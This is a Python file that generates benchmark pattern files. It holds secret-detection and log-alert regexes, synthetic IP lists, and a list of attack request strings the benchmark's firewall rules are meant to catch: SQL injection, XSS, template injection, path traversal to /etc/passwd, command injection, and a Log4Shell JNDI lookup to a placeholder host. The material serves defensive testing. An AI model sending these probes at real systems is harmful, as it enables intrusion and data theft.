"""Files of patterns for the benchmarks, most of them seeded, in the shapes that real ones have."""

import random
from pathlib import Path

# Each ~ is a made-up word. The rules after the templates do match the benchmarks' logs.
SECRETS = [
    r"(?i)[\w.-]{0,40}?~[\w .-]{0,16}[:=]\s{0,4}['\"]?([a-z0-9]{32})\b",
    r"\b(~_(?:key|tok)_[A-Za-z0-9]{24,40})\b",
    r"(?i)(?:~|~)[_-]?secret\s*=\s*(\S{16,})",
    r"https://hooks\.~\.example/([\w/-]{40,})",
], [r"RSA ([0-9a-f]{16})\b"]

AGENTS = [
    r"\b(~)/(\d+)\.(\d+)(?:\.(\d+))?",
    r"Mozilla/5\.0.{1,150}(~|~) (\d+)",
    r"\((?:Windows|X11);.{0,80}\).{0,120}(~)/(\d+)",
    r"(~)(?:bot|Spider)[/ ]v?(\d+)",
], [r"(Firefox)/(\d+)\.(\d+)", r"(ExampleBot)/(\d+)"]

ALERTS = [
    r"^\w{3} [ \d]\d [\d:]{8} \S+ ~\[\d+\]: (?:error: )?~ failed for (\S+) from ([\d.]+)",
    r"^\w{3} [ \d]\d [\d:]{8} \S+ ~(?:\[\d+\])?: .*~ denied.* client=(\S+)$",
], [r"sshd\[\d+\]: Failed password for invalid user (\w+) from ([\d.]+)"]

# The ends of requests that the rules of firewall.txt are there to catch.
PROBES = [
    "?id=1'+OR+'1'='1", "?id=7+UNION+ALL+SELECT+1,2,3--", "?id=1;WAITFOR+DELAY+'0:0:5'",
    "?q=<script>alert(1)</script>", "?q=%3Cimg+src=x+onerror=prompt(1)%3E", "?name={{7*7}}",
    "?file=../../../etc/passwd", "?page=php://filter/resource=index", "?host=x;cat+/etc/hosts",
    "?x=${jndi:ldap://probe.example.net/a}", "/.git/config", "/backup.sql.gz", "?a[$ne]=1",
]


def made_up_word(rng: random.Random) -> str:
    return "".join(rng.choice("bcdfgklmnprstvz") + rng.choice("aeiou")
                   for _ in range(rng.randint(3, 5)))


def rule_set(shapes: tuple[list[str], list[str]], count: int) -> list[str]:
    rng, (templates, matching) = random.Random(7), shapes
    rules = []
    for _ in range(count - len(matching)):
        first, *rest = rng.choice(templates).split("~")
        rules.append(first + "".join(made_up_word(rng) + part for part in rest))
    return rules + matching


def addresses(count: int) -> list[str]:
    rng = random.Random(7)
    others = (".".join(["10", *map(str, rng.randbytes(3))]) for _ in range(count - 1))
    return [*others, "192.0.2.201"]


def pattern_files() -> dict[str, list[str]]:
    return {
        "addresses.txt": addresses(5000),
        "secrets.txt": rule_set(SECRETS, 200),
        "agents.txt": rule_set(AGENTS, 400),
        "alerts.txt": rule_set(ALERTS, 1000),
        "firewall.txt": Path(__file__).with_name("firewall.txt").read_text().splitlines(),
    }
